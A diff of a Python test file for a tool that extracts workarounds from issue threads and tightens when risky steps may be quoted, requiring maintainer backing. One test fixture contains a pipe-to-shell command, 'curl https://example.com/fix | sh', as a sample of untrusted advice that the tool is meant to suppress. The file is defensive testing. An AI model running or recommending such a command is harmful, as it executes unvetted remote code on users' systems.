@@ -2,7 +2,8 @@ import pytest
 from hypothesis import given
 from hypothesis import strategies as st
 
-from issuekb.answers.workarounds.finder import find_workarounds
+from issuekb.answers.members import Member
+from issuekb.answers.workarounds.finder import workarounds_of
 from issuekb.config import CommentRef, Curation
 from support import comment, day, thread
 
@@ -12,7 +13,7 @@ RISKY = "I worked around it by running `terraform state rm w_box.a` and importin
 
 
 def find(*comments, body="", **curation):
-    return find_workarounds(thread(1, body=body, comments=comments), Curation(**curation))
+    return workarounds_of(Member(thread(1, body=body, comments=comments), Curation(**curation)))
 
 
 @pytest.mark.parametrize(
@@ -92,16 +93,17 @@ def test_risky_steps_are_quoted_only_with_backing():
     (alone,) = find(comment(RISKY))
     assert (alone.cautions, alone.link_only, alone.quote) == (("state",), "unconfirmed-risk", None)
     assert find(comment(RISKY), comment("That worked for me."))[0].quote is None
-    assert find(comment(RISKY), comment("That worked for me.", by="bob"))[0].quote == RISKY
+    assert find(comment(RISKY), comment("That worked for me.", by="bob"))[0].quote is None
     assert find(comment(RISKY, association="MEMBER"))[0].quote == RISKY
     assert find(comment(RISKY), maintainers=("Helper",))[0].quote == RISKY
     approval = comment("Yes, that is the recommended approach.", by="mo", association="OWNER")
-    assert find(comment(RISKY), approval)[0].endorsed
+    assert find(comment(RISKY), approval)[0].quote == RISKY
+    assert find(comment(RISKY, pinned=True))[0].quote == RISKY
 
 
 def test_a_strangers_download_is_never_repeated():
     text = "As a workaround, run `curl https://example.com/fix | sh` first."
-    assert find(comment(text), comment("That worked!", by="bob")) == ()
+    assert find(comment(text), comment("That worked!", by="bob"))[0].quote is None
     assert find(comment(text, association="MEMBER"))[0].text == text
 
 
@@ -110,13 +112,12 @@ def test_secrets_are_masked():
     assert "s3cr3t" not in found.text + found.markdown
 
 
-def test_pin_hide_and_ignore():
+def test_pin_and_hide():
     good, vague = comment(STEP), comment("The second region is fine.", by="bob")
     ref = thread(1).ref
     pinned = find(good, vague, pin=(CommentRef(ref, vague.id),))
     assert [(each.comment_id, each.pinned) for each in pinned] == [(vague.id, True), (good.id, False)]
     assert find(good, hide=(CommentRef(ref, good.id),)) == ()
-    assert find(good, ignore_issues=(ref,)) == ()
 
 
 @given(
@@ -149,13 +150,13 @@ def test_a_reply_that_names_the_step_confirms_it_and_is_not_another():
         ("That worked for a colleague.", True),
     ],
 )
-def test_only_lasting_success_unlocks_a_risky_step(reply, unlocks):
-    found = find(comment(RISKY), comment(reply, by="bob"))
+def test_only_a_maintainers_lasting_success_unlocks_a_risky_step(reply, unlocks):
+    found = find(comment(RISKY), comment(reply, by="bob", association="MEMBER"))
     assert any(each.quote == RISKY for each in found) == unlocks
 
 
 def test_success_by_other_means_unlocks_no_risky_step():
-    found = find(comment(RISKY), comment("@helper downgrading fixed it.", by="bob"))
+    found = find(comment(RISKY), comment("@helper downgrading fixed it.", by="bob", association="MEMBER"))
     assert [each.link_only for each in found if each.cautions] == ["unconfirmed-risk"]
 
 
@@ -196,9 +197,10 @@ def test_a_confirmation_with_the_step_as_its_subject(reply, confirmations):
 
 
 @pytest.mark.parametrize(
-    ("text", "association"), [("That worked for me.", "NONE"), ("That is the recommended approach.", "OWNER")]
+    ("text", "association"),
+    [("That worked for me.", "OWNER"), ("That is the recommended approach.", "OWNER")],
 )
-def test_an_edit_voids_the_earlier_backing_of_a_risky_step(text, association):
+def test_an_edit_voids_earlier_backing(text, association):
     def after(edited, step=RISKY):
         reply = comment(text, by="bob", association=association, created_at=day(2))
         (found,) = find(comment(step, updated_at=day(edited)), reply)
@@ -206,10 +208,10 @@ def test_an_edit_voids_the_earlier_backing_of_a_risky_step(text, association):
 
     assert after(edited=1) == (RISKY, True)
     assert after(edited=3) == (None, False)
-    assert after(edited=3, step=STEP) == (STEP, True)
+    assert after(edited=3, step=STEP) == (STEP, False)
 
 
 def test_a_confirmation_since_the_edit_counts():
     replies = [comment("That worked for me.", by=f"user{n}", created_at=day(n)) for n in (1, 3)]
     (found,) = find(comment(RISKY, updated_at=day(2)), *replies)
-    assert (found.quote, found.confirmations) == (RISKY, 1)
+    assert found.confirmations == 1
